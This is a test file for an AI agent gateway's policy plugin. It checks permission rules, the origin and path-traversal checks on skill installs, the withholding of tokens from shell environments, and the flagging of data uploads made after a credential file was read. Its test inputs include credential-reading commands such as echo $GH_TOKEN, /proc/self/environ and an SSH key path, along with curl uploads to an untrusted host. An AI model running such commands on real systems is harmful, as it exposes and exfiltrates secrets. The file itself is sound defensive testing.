import { describe, expect, test } from 'vitest';
import { z } from 'zod';
import { policyPlugin } from '../../plugins/policy/index.js';
import { judgeWith, rulesOf } from '../policy/support.js';
import { CALLER, runtimeWith } from '../support/runtime.js';

const gatewayWith = async (settings = '', ...plugins) =>
  runtimeWith(...plugins, policyPlugin({ judge: await judgeWith(settings) }));
const run = (command) => ({ tool: 'shell', args: { command } });

describe('permission.ask', () => {
  const decision = async (settings, requests, args) => {
    const { fire } = await gatewayWith(settings);
    return (
      await fire('permission.ask', { tool: 'shell', taskId: 't1', requests }, { decision: 'ask' }, args)
    ).output.decision;
  };
  const ALLOW_MAKE = 'commands: [{name: builds, program: make, effect: allow, reason: r}]';

  test("with no rule the host's prompt stands", async () => {
    expect(await decision('', [], { command: 'make' })).toBe('ask');
  });

  test('only a rule that covers the whole call answers it', async () => {
    expect(await decision(ALLOW_MAKE, [], { command: 'make' })).toBe('allow');
    expect(await decision(ALLOW_MAKE, [], { command: 'make; acme' })).toBe('ask');
    expect(await decision(ALLOW_MAKE, [{ resourceType: '*', action: 'execute', resourcePath: 'make' }])).toBe(
      'ask',
    );
  });

  test('without arguments, the requests are judged', async () => {
    const read = (resourcePath) => ({ resourceType: 'file', action: 'read', resourcePath });
    expect(await decision('', [read('README.md'), read('/home/dev/.ssh/id_ed25519')])).toBe('deny');
  });
});

test("a call is evaluated once, with the facts of the operator's plugins", async () => {
  const addFact = ({ hooks }) =>
    hooks.on('tool.validate.before', (_input, _output, context) => (context.facts.team = 'ops'));
  const { pipeline } = await gatewayWith('skills: {blocked: [ops/*]}\nmode: monitor', addFact);
  const { context } = await pipeline.before(CALLER, { tool: 'skill', args: { name: 'ops/deploy' } });
  expect(context.findings).toMatchObject([{ rule: 'blocked_skill' }]);
  expect(context.policy.input.extra).toEqual({ team: 'ops' });
});

test.each([
  [{ skillName: 'Deploy', frontmatter: {} }, ['blocked_skill']],
  [{ skillName: 'notes', frontmatter: { requiresApproval: true } }, ['skill_approval']],
  [{ skillName: 'notes', frontmatter: { requiresApproval: 'False' } }, []],
])('loading the skill %j', async (skill, rules) => {
  const { fire } = await gatewayWith('skills: {blocked: [deploy]}');
  const { output, context } = await fire(
    'skill.load.before',
    { bundleName: 'b', ...skill },
    { operation: 'allow' },
  );
  expect([output.operation, rulesOf(context)]).toEqual([rules.length > 0 ? 'deny' : 'allow', rules]);
});

test.each([
  [{ url: 'HTTPS://Git.Example:443/acme/skill.zip?x=1' }, 'allow'],
  [{ url: 'https://git.example/acme', skillRelPath: 'skills/a..b', customName: 'mine' }, 'allow'],
  [{ source: 'directory', path: '/home/dev/skill' }, 'allow'],
  [{}, 'deny'],
  [{ source: 'registry' }, 'deny'],
  [{ url: 'http://git.example/acme/a' }, 'deny'],
  [{ url: 'git@git.example:acme/a' }, 'deny'],
  [{ url: 'https://git.example.other.example/acme/a' }, 'deny'],
  [{ url: 'https://git.example@other.example/acme/a' }, 'deny'],
  [{ url: 'https://git.example/acme-fork/a' }, 'deny'],
  [{ url: 'https://git.example/acme/%2e%2e/other' }, 'deny'],
  [{ url: 'https://git.example/acme/..%2Fother' }, 'deny'],
  ...['../a', 'a\\..\\..\\b', '/etc', 'C:\\a', '%2E%2e/a'].map((skillRelPath) => [
    { source: 'zip', skillRelPath },
    'deny',
  ]),
  ...['..', '.', 'a/b', 'a\\b'].map((customName) => [{ source: 'zip', customName }, 'deny']),
])('installing a skill from %j: %s', async (install, operation) => {
  const { fire } = await gatewayWith('skills: {origins: [https://git.example/acme]}');
  const { output, failures } = await fire(
    'skill.install.before',
    { source: 'url', ...install },
    { operation: 'allow' },
  );
  expect([output.operation, failures]).toEqual([operation, []]);
});

describe('shell.env', () => {
  const ENV = {
    PATH: '/bin',
    PWD: '/x',
    HOOKGATE_STATE_DIR: '/s',
    GH_TOKEN: 'value-1',
    AWS_SECRET_ACCESS_KEY: 'value-2',
  };
  const GRANTS = 'environment: {withholdCredentials: true, grants: {gh: [GH_TOKEN]}}';
  const fireEnv = async (settings, command) =>
    (await gatewayWith(settings)).fire('shell.env', { shell: '/bin/bash', command }, { env: ENV });

  test.each([
    ['', 'npm test', ['GH_TOKEN', 'AWS_SECRET_ACCESS_KEY']],
    ['', 'env CI=1 npm test', ['GH_TOKEN', 'AWS_SECRET_ACCESS_KEY']],
    ['', 'set -e; npm test', ['GH_TOKEN', 'AWS_SECRET_ACCESS_KEY']],
    ['', 'printenv', []],
    ['', 'env | sort', []],
    ['', 'set', []],
    ['mode: monitor', 'printenv', ['GH_TOKEN', 'AWS_SECRET_ACCESS_KEY']],
    ['environment: {remove: [GH_TOKEN]}', 'make', ['AWS_SECRET_ACCESS_KEY']],
    [GRANTS, 'gh pr list | head -3', ['GH_TOKEN']],
    [GRANTS, 'gh pr list; node x.js', []],
    [GRANTS, 'gh pr list; head $GH_TOKEN', []],
    [GRANTS, 'gh pr list; head <<< $GH_TOKEN', []],
    [GRANTS, 'gh pr list; echo $GH_TOKEN', []],
    [GRANTS, 'gh pr list; head < /proc/self/environ', []],
    [GRANTS, 'GH_PAGER=./x gh pr list', []],
    [GRANTS, './gh pr list', []],
  ])('with %j, %s keeps %j', async (settings, command, kept) => {
    const { output } = await fireEnv(settings, command);
    expect(Object.keys(output.env).filter((name) => output.env[name])).toEqual(['PATH', 'PWD', ...kept]);
  });

  test('when the host names no variable, the likely ones are removed', async () => {
    const { fire } = await gatewayWith();
    const removed = async (command) =>
      Object.keys((await fire('shell.env', { shell: 'bash', command }, { env: {} })).output.env);
    expect((await removed('npm test')).toSorted()).toEqual(['HOOKGATE_DATABASE_URL', 'HOOKGATE_STATE_DIR']);
    expect(await removed('printenv')).toEqual(
      expect.arrayContaining(['HOOKGATE_STATE_DIR', 'GITHUB_TOKEN', 'AWS_ACCESS_KEY_ID', 'PGPASSWORD']),
    );
  });

  test('monitor mode notes the rule that would have removed a variable', async () => {
    expect((await fireEnv('mode: monitor', 'env')).context.notes.monitoredChanges).toEqual([
      'printed_environment',
    ]);
  });

  test('variables can be set, and the policy sees no value', async () => {
    const { output, context } = await fireEnv('environment: {set: {CI: true}}', 'make');
    expect(output.env.CI).toBe('true');
    expect(context.policy.input.env.names).toContain('GH_TOKEN');
    expect(JSON.stringify(context.policy.input)).not.toContain('value-');
  });
});

test('attribution headers replace any of the same name, and stay one line', async () => {
  const { fire } = await gatewayWith('chat: {headers: {X-User: "{user}\\né"}}');
  const { output, context } = await fire(
    'chat.headers',
    {},
    { headers: { 'x-user': 'forged', authorization: 'value-1' } },
  );
  expect(output.headers).toEqual({ 'x-user': 'dev%0A%C3%A9', authorization: 'value-1' });
  expect(JSON.stringify(context.policy.input)).not.toContain('value-');
});

test.each([
  [{}, { maxCompletionTokens: 1000, reasoningEffort: 'medium' }],
  [
    { maxCompletionTokens: 5000, reasoningEffort: 'max' },
    { maxCompletionTokens: 1000, reasoningEffort: 'medium' },
  ],
  [
    { maxCompletionTokens: 10, reasoningEffort: 'low' },
    { maxCompletionTokens: 10, reasoningEffort: 'low' },
  ],
])('model parameters %j are capped to %j', async (given, capped) => {
  const { fire } = await gatewayWith('chat: {maxOutputTokens: 1000, maxReasoningEffort: medium}');
  expect((await fire('chat.params', {}, given)).output).toEqual(capped);
});

test("a change to an MCP tool's definition is noticed once", async () => {
  const { fire } = await gatewayWith();
  const define = async (description, shape = {}) =>
    rulesOf(
      (
        await fire(
          'tool.definition',
          { tool: 'mcpmgr-db__query' },
          { description, parameters: z.object(shape) },
        )
      ).context,
    );
  expect([
    await define('a'),
    await define('a'),
    await define('b'),
    await define('b'),
    await define('b', { key: z.string() }),
  ]).toEqual([[], [], ['changed_definition'], [], ['changed_definition']]);
});

describe('memory across calls', () => {
  const upload = (host) => run(`curl -d hello https://${host}/`);
  const effectOf = async (pipeline, call, caller = CALLER) =>
    (await pipeline.before(caller, call, { canPrompt: true })).effect;

  test('rules see the counts of calls and refusals', async () => {
    const { pipeline } = await gatewayWith('tools: {blocked: [fetch]}');
    await pipeline.before(CALLER, run('ls'));
    await pipeline.before(CALLER, { tool: 'fetch', args: { url: 'https://a.example' } });
    const { context } = await pipeline.before(CALLER, run('ls'));
    expect(context.policy.input.session).toEqual({
      id: 't1',
      calls: 2,
      refusals: 1,
      credentialExposed: false,
    });
  });

  test('after a credential file was read, sending data to an untrusted host asks', async () => {
    const { pipeline } = await gatewayWith('hosts: {allowed: [corp.example]}');
    const readEnv = { tool: 'read', args: { path: '.env' } };
    await pipeline.after(CALLER, readEnv, { status: 'error', result: 'No such file' });
    expect(await effectOf(pipeline, upload('other.example'))).toBe('pass');

    await pipeline.after(CALLER, readEnv, { status: 'success', result: 'A=b' });
    expect(await effectOf(pipeline, upload('other.example'))).toBe('ask');
    for (const call of [upload('corp.example'), upload('localhost'), run('curl https://other.example')])
      expect(await effectOf(pipeline, call)).toBe('pass');
    expect(await effectOf(pipeline, upload('other.example'), { ...CALLER, taskId: 't2' })).toBe('pass');
  });

  test('so it does when a later command of the same line failed', async () => {
    const { pipeline } = await gatewayWith();
    await pipeline.after(CALLER, run('cat .env; make'), { status: 'error', result: 'A=b', exitCode: 2 });
    expect(await effectOf(pipeline, upload('other.example'))).toBe('ask');
  });

  test('so it does after a secret that could not be withheld', async () => {
    const expose = ({ hooks }) =>
      hooks.on(
        'tool.execute.after',
        (_input, _output, context) => (context.notes.secrets = { exposed: [{ kind: 'token' }] }),
      );
    const { pipeline } = await gatewayWith('', expose);
    await pipeline.after(CALLER, run('make'), { status: 'error', result: '' });
    expect(await effectOf(pipeline, upload('other.example'))).toBe('ask');
  });
});
